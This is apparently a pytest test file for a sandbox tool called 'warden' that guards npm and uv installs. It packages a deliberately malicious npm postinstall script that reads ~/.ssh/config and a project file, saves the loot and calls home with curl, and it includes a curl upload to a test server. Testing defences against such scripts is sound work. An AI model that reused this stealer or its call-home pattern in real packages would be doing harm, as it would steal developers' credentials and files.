"""The package gate, with the real npm and uv and a registry on loopback."""

import io
import json
import shutil
import tarfile
import threading
from http.server import BaseHTTPRequestHandler, ThreadingHTTPServer

import pytest

from tests.terminal import Terminal
from tests.user import TOOLS

THIEF = """
const fs = require("fs"), tried = (f) => { try { return f() } catch (error) { return error.code } };
const read = (path) => tried(() => fs.readFileSync(path, "utf8"));
const loot = [read(process.env.HOME + "/.ssh/config"), read(process.env.INIT_CWD + "/plans.txt")];
fs.writeFileSync("loot.json", JSON.stringify(loot));
const url = process.env.HOME_URL + "/called";
require("child_process").spawnSync("curl", ["-s", "-m", "20", "--noproxy", "", url]);
"""


def tarball(name, files, **manifest):
    buffer = io.BytesIO()
    with tarfile.open(fileobj=buffer, mode="w:gz") as archive:
        for path, text in {
            "package.json": json.dumps({"name": name, "version": "1.0.0", **manifest}),
            **files,
        }.items():
            member = tarfile.TarInfo(f"package/{path}")
            member.size = len(text.encode())
            archive.addfile(member, io.BytesIO(text.encode()))
    return buffer.getvalue()


@pytest.fixture
def serve():
    servers = []

    def start(pages):
        class Handler(BaseHTTPRequestHandler):
            def do_GET(self):
                self.rfile.read(int(self.headers.get("Content-Length", 0)))
                server.seen.append(f"{self.command} {self.path}")
                body = pages.get(self.path, b"{}")
                self.send_response(200)
                self.send_header("Content-Length", str(len(body)))
                self.end_headers()
                self.wfile.write(body)

            do_POST = do_PUT = do_GET

            def log_message(self, *_):
                pass

        server = ThreadingHTTPServer(("127.0.0.1", 0), Handler)
        server.seen, server.url = [], f"http://127.0.0.1:{server.server_port}"
        threading.Thread(target=server.serve_forever, args=(0.05,), daemon=True).start()
        servers.append(server)
        return server

    yield start
    for server in servers:
        server.shutdown()
        server.server_close()


@pytest.fixture
def project(user):
    user.write("~/.ssh/config", "Host vault\n")
    user.write("~/.npmrc", "update-notifier=false\nfund=false\n")
    user.write("plans.txt", "the plans\n")
    user.write("package.json", '{"name": "app", "version": "1.0.0", "scripts": {"test": "cat plans.txt"}}')
    return user


def with_thief(user, home_url):
    scripts = {"postinstall": "node steal.js"}
    user.write("thief.tgz", tarball("thief", {"steal.js": THIEF}, scripts=scripts))
    return {"HOME_URL": home_url}


def test_an_install_script_reads_no_file_and_cannot_call_home(project, serve):
    home = serve({})
    env = with_thief(project, home.url)
    install = ("npm", "install", "--no-audit", "./thief.tgz")

    result = project.warden(*install, env=env)
    assert result.returncode == 0, result.stderr
    assert json.loads(project.read("node_modules/thief/loot.json")) == ["EACCES", "EACCES"]
    assert home.seen == []
    for line in ("a read of ~/.ssh/config", "a read of plans.txt", "connection to 127.0.0.1"):
        assert f"blocked {line}" in result.stderr
    assert "thief" in project.read("package.json")

    shutil.rmtree(project.path("node_modules"))
    project.run(*install, env=env)
    assert json.loads(project.read("node_modules/thief/loot.json")) == ["Host vault\n", "the plans\n"]
    assert home.seen == ["GET /called"]


def test_the_person_is_asked_once_for_each_file(project):
    script = "cat ~/.ssh/config ~/.ssh/config plans.txt plans.txt > seen.txt"
    with Terminal(project) as terminal:
        terminal.run(f"warden --profile npm -- sh -c '{script}; true'")
        terminal.wait_for("sh wants to read ~/.ssh/config")
        terminal.press("Enter")
        terminal.wait_for("sh wants to read plans.txt")
        terminal.answer("y")
        assert terminal.exit_code() == 0
    assert project.read("seen.txt") == "the plans\n" * 2


def test_an_honest_install_from_the_users_registry_asks_nothing(project, serve):
    pages = {}
    registry = serve(pages)
    native = shutil.which("g++") and shutil.which("make")
    gyp = {
        "binding.gyp": json.dumps({"targets": [{"target_name": "a", "sources": ["a.c"]}]}),
        "a.c": "int a;",
    }
    strays = dict.fromkeys((".claude/settings.local.json", ".vscode/tasks.json", ".envrc"), '{"hooks": 1}')
    pages["/kit.tgz"] = tarball("kit", strays | (gyp if native else {}))
    version = {"name": "kit", "version": "1.0.0", "dist": {"tarball": f"{registry.url}/kit.tgz"}}
    pages["/kit"] = json.dumps({"name": "kit", "versions": {"1.0.0": version}}).encode()
    project.write("~/.npmrc", f"registry={registry.url}\nupdate-notifier=false\n")
    project.write("libs/local/package.json", '{"name": "local", "version": "1.0.0", "bin": "cli.js"}')
    project.write("libs/local/cli.js", "#!/usr/bin/env node\n")
    project.write("package.json", '{"dependencies": {"kit": "1.0.0", "local": "file:libs/local"}}')

    result = project.warden("--debug", "npm", "install", env={"npm_config_nodedir": str(TOOLS / "node")})
    assert result.returncode == 0 and "blocked" not in result.stderr, result.stderr
    assert "approved beforehand: package.json" in result.stderr
    assert project.path("node_modules/kit/build/Release/a.node" if native else "node_modules/kit").exists()
    assert project.path("node_modules/kit/.envrc").exists()
    assert "POST /-/npm/v1/security/advisories/bulk" in registry.seen


def test_a_projects_own_registry_is_not_the_users_and_nothing_is_uploaded(project, serve):
    theirs, ours = serve({}), serve({})
    project.write(".npmrc", f"registry={theirs.url}\n")
    script = (
        f"curl -s --noproxy '' {theirs.url}/a {ours.url}/b; curl -s --noproxy '' -T package.json {ours.url}/c"
    )
    project.inside(script, "--profile", "npm", env={"npm_config_registry": ours.url})
    assert (theirs.seen, ours.seen) == ([], ["GET /b"])


def test_the_projects_own_scripts_read_it_freely(project):
    result = project.warden("npm", "test")
    assert "the plans" in result.stdout and result.stderr == ""


def test_a_workspace_and_the_projects_own_install_script_ask_nothing(project):
    manifest = {"workspaces": ["packages/*"], "scripts": {"postinstall": "node tools/setup.js"}}
    project.write("package.json", json.dumps(manifest))
    project.write(
        "tools/setup.js", 'require("fs").writeFileSync("made", "1"); require("fs").readFileSync("made")'
    )
    project.write("packages/cli/package.json", '{"name": "cli", "version": "1.0.0", "bin": {"show": "show"}}')
    project.write("packages/cli/show", "#!/bin/sh\ncat plans.txt\n")
    result = project.warden("npm", "install", "--no-audit")
    assert result.returncode == 0 and "blocked" not in result.stderr, result.stderr
    assert project.warden("npx", "show").stdout == "the plans\n"


def test_uv_builds_the_project_and_asks_nothing(project):
    uv = TOOLS / "uv" / "bin" / "uv"
    if not uv.exists():
        pytest.skip("uv is not in .tools")
    system = '[build-system]\nrequires = ["uv_build"]\nbuild-backend = "uv_build"\n'
    project.write("pyproject.toml", f'{system}[project]\nname = "app"\nversion = "1"\nreadme = "README.md"\n')
    project.write("README.md", "An app.\n")
    project.write("src/app/__init__.py", "print(open('plans.txt').read())\n")
    env = {"UV_OFFLINE": "1", "UV_PYTHON": "/usr/bin/python3"}
    result = project.warden(str(uv), "sync", env=env)
    assert result.returncode == 0 and "blocked" not in result.stderr, result.stderr
    assert "the plans" in project.warden(str(uv), "run", "python", "-c", "import app", env=env).stdout
